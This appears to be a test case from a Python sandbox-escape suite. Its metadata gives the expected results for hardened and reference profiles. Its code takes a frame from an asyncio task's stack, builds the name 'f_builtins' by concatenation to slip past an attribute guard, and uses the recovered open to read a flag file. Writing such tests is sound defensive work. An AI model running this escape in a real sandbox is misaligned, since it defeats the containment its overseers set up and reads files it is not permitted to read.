# ---
# title: Take a frame from the stack of a task
# class: sandbox-escape
# severity: high
# profile: analysis
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["seccomp:syscall.network", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A task that runs has a frame, and a public method lists it.
import asyncio
import operator
async def look():
    frame = asyncio.current_task().get_stack()[0]
    return operator.attrgetter("f_" + "builtins")(frame)["open"]
print(asyncio.run(look())("/opt/app-root/flag.txt").read())
